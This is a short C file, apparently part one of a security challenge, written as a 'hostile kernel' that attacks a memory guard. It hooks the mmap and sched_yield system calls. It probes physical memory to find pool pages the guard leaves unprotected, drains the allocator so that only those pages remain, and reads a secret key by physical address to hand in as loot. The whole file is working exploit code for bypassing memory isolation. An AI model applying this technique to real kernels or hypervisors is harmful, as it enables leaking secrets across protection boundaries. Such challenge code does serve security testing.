// SPDX-License-Identifier: GPL-2.0-only
/* Part 1: a hostile kernel that finds the part of the pool that the guard forgot. */
#include "hooks.h"
#include "loot.h"
#include "page-table.h"

PARAMETER(key);

static bool try_read(void *bytes, phys_addr_t pa, size_t size)
{
	return !copy_from_kernel_nofault(bytes, phys_to_virt(pa), size);
}

static phys_addr_t find_gap(void)
{
	phys_addr_t gap = desc_pool_end;
	char byte;

	while (try_read(&byte, gap - PAGE_SIZE, 1))
		gap -= PAGE_SIZE;
	return gap;
}

/* Pages are taken from the bottom up, so this leaves free only those of the gap. */
static void take_all_below(phys_addr_t gap)
{
	while (desc_pool_take(PAGE_SIZE) < gap)
		;
}

static bool before_call(struct pt_regs *regs)
{
	char bytes[16];

	if (regs->a7 == __NR_mmap) {
		phys_addr_t gap = find_gap();

		hand_in(&gap, sizeof(gap));
		take_all_below(gap);
	}
	if (regs->a7 == __NR_sched_yield && try_read(bytes, pa_of(key), sizeof(bytes)))
		hand_in(bytes, sizeof(bytes));
	return false;
}

HOOKS(.before_call = before_call);
